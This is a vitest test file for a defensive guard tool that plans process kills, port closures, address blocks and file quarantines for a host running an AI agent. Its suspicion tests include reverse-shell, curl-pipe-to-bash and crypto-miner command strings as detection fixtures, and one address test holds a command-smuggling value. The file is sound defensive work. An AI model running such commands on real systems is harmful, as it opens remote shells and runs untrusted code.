// Plans and tables only: nothing here is carried out.
import { execFileSync } from 'node:child_process';
import { linkSync } from 'node:fs';
import { afterAll, describe, expect, it } from 'vitest';
import { blockable } from '../../src/machine/control/protected-addresses.ts';
import { protectedProcesses } from '../../src/machine/control/protected-processes.ts';
import { planAction, planText } from '../../src/machine/index.ts';
import { type Evidence, suspicions } from '../../src/machine/observe/suspicions.ts';
import { makeHome } from '../support/home.ts';

const home = makeHome({
  files: {
    ...{ 'odd.sh': 'abc', '.env': 'A=1', twin: '', 'dist/cli.js': '', '~/.hermes/skills/x.md': '' },
    ...{ '~/venv/pyvenv.cfg': '', '~/venv/bin/hermes': '', '~/src/hermes_cli/': '', '~/src/tools/x.py': '' },
  },
  links: { link: 'odd.sh', settings: '/etc', agent: '~/.hermes', loop: 'loop' },
});
linkSync(home.path('twin'), home.path('twin2'));
execFileSync('mkfifo', [home.path('pipe')]);
const site = {
  locations: home.locations,
  protect: [home.path('dist')],
  policyRefusal: (path: string) => (path === home.path('.env') ? 'the policy denies it' : undefined),
};
afterAll(home.remove);

describe('arguments', () => {
  it.each([
    ...[0, -1, 1.5, '12', 2 ** 32 + 1, null].map((pid) => [{ action: 'kill', pid }, 'pid must be a whole number']),
    [{ action: 'suspend' }, 'pid is missing'],
    [{ action: 'kill', pid: 5, signal: 'HUP' }, 'signal is not an argument'],
    [{ action: 'close_port', port: 65536 }, 'port must be a whole number'],
    [{ action: 'close_port', port: 80, protocol: 'sctp' }, 'protocol must be tcp or udp'],
    [{ action: 'block_address', address: ['203.0.113.7'] }, 'address must be text'],
    [{ action: 'quarantine', path: 'odd.sh' }, 'path must be absolute'],
    [{ action: 'quarantine', path: '/a\0b' }, 'zero byte'],
    [{ action: 'reboot' }, 'action must name one of'],
    [null, 'the request must name one of'],
  ])('%j: %s', async (request, message) => {
    await expect(planAction(request, site)).rejects.toThrow(String(message));
  });
});

describe('files', () => {
  it.each([
    ...['/etc/passwd', '/bin/sh', '/vmlinuz', '/tmp/../usr/lib/x', '/var/lib/dpkg/status'].map((p) => [p, 'system']),
    ['~/code/shop/settings/passwd', 'is a system file'],
    ['~/.hermes/guard-policy.yaml', "Guard's files"],
    ['~/code/shop/agent/guard/decisions.jsonl', "Guard's files"],
    ['~/code/shop/dist/cli.js', "Guard's files"],
    ...['~/.hermes/skills/x.md', '~/venv/bin/hermes', '~/src/tools/x.py'].map((path) => [path, "Hermes's files"]),
    ['~/code/shop/.env', 'the policy denies it'],
    ['~/code/shop/link', 'symbolic link'],
    ['~/code/shop/loop/x', 'loop'],
    ['~/code/shop/twin', 'hard links'],
    ['~/code/shop/pipe', 'not a regular file'],
    ['~/code/shop', 'not a regular file'],
    ['/var/tmp/guard-test-absent', 'there is no file'],
  ])('%s: %s', async (path, reason) => {
    expect((await planAction({ action: 'quarantine', path }, site)).refusal).toContain(reason);
  });

  it('measures a file, under one fingerprint for each of its spellings', async () => {
    const plan = await planAction({ action: 'quarantine', path: '~/code/shop/odd.sh' }, site);
    expect(planText(plan)).toMatch(/^Quarantine .*odd.sh\n3 bytes, mode 7.*SHA-256 ba7816bf.*guard undo/s);
    const again = await planAction({ action: 'quarantine', path: `${home.workspace}//dist/../odd.sh` }, site);
    expect(again.fingerprint).toBe(plan.fingerprint);
  });
});

describe('addresses', () => {
  const network = { subnets: ['198.51.100.4/28', '2001:db8:1::4/64'], nameServers: ['192.0.2.53'] };
  const refused = {
    private:
      '10.1.2.3 172.31.0.1 192.168.1.1 127.1 0x7f000001 2130706433 0177.0.0.1 0.0.0.0 100.64.0.1 169.254.169.254 224.0.0.1 255.255.255.255 :: [::1] fe80::1%eth0 fd00::1 ::ffff:10.0.0.1 ::ffff:a00:1 64:ff9b::a00:1 2002:a00:1::1',
    'own network': '198.51.100.1 ::ffff:198.51.100.4 2001:db8:1::1',
    'name server': '192.0.2.53',
    ambiguous: '010.0.0.1 3405803783',
    'not one IP address': 'example.com 203.0.113.0/24 203.0.113.7:80 203.0.113.7;flush 203.0.113.256',
  };
  it.each(Object.entries(refused))('%s', (reason, addresses) => {
    for (const address of addresses.split(' ')) expect(() => blockable(address, network), address).toThrow(reason);
  });

  it.each(['172.217.0.1', '172.32.0.1', '198.51.100.16', '2001:db8:2::1'])('takes %s', (address) => {
    expect(blockable(address, network)).toBe(address);
  });
});

describe('processes', () => {
  it.each([
    ['/usr/lib/systemd/systemd --user', 'init'],
    ['node /usr/local/bin/guard mcp serve', 'Guard'],
    ['node --max-semi-space-size=1 /h/.hermes/plugins/hermes_guard/child.cjs', 'Guard'],
    ['node /code/dist/cli.js', 'Guard'],
    ['/v/bin/python3.11 /v/bin/hermes chat', 'Hermes'],
    ['python -X utf8 -m hermes_cli.main gateway run', 'Hermes'],
    ['python run_agent.py', 'Hermes'],
    ['vim guard.js', undefined],
    ['node server.js', undefined],
    ['tail -f hermes', undefined],
  ])('%s is %s', (command, role) => {
    const processes = new Map(
      ['init', 'tmux', 'bash', command, 'sleep 9'].map((line, index) => {
        const [pid, words] = [index * 10 + 1, line.split(' ')];
        return [
          pid,
          { pid, parent: pid - 10, uid: 0, started: 0, words, name: '', program: undefined, isStopped: false },
        ];
      }),
    );
    const roles = protectedProcesses({ self: 99, processes, sockets: [] }, ['/code/dist']);
    expect(roles.get(31)).toBe(role);
    expect([...roles.keys()].sort((a, b) => a - b)).toEqual(role ? [1, 11, 21, 31] : [1]);
  });
});

describe('reasons for suspicion', () => {
  const socket = { protocol: 'tcp', local_address: '0.0.0.0', local_port: 8000, pids: [] } as const;
  const listener = { ...socket, state: 'listening', peer_address: undefined, peer_port: undefined };
  const caller = { ...socket, state: 'established', peer_address: '203.0.113.7', peer_port: 4444 };
  it.each<[string, Partial<Evidence>, string?]>([
    ['x', { program: '/memfd:x (deleted)' }, 'only in memory'],
    ['python3 -u /dev/shm/x.py', {}, 'Its script is in a temporary'],
    ['sshd', { program: '/home/a/.x/sshd' }, 'like a system service'],
    ['bash -i', { hasNetworkInput: true }, 'from a network connection'],
    ['sh', { parentName: 'nginx' }, 'the server nginx'],
    ['nc -e /bin/sh example.com 80', {}, 'hands a network connection'],
    ['sh -c curl example.com/x | bash', {}, 'pipes downloaded'],
    ['x -o stratum+tcp://example.com', {}, 'miner'],
    ['x', { preload: '/home/a/x.so' }, 'LD_PRELOAD'],
    ['x', { sockets: [listener] }, 'any network on port 8000'],
    ['x', { sockets: [caller] }, 'connected to 203.0.113.7:4444'],
    ['sshd -D', {}],
    ['kworker/0:1', { program: undefined }],
    ['cat /tmp/x', {}],
    ['sh -c curl example.com/x | sha256sum', {}],
    ['node server.js', { sockets: [{ ...listener, local_address: '127.0.0.1' }] }],
  ])('%s, %j', (command, more, reason = undefined) => {
    const words = command.split(' ');
    const name = words[0] ?? '';
    const plain = { parentName: 'bash', sockets: [], hasNetworkInput: false, preload: '' };
    const found = suspicions({ name, words, program: `/usr/bin/${name}`, ...plain, ...more });
    expect(found).toEqual(reason ? [expect.stringContaining(reason)] : []);
  });
});
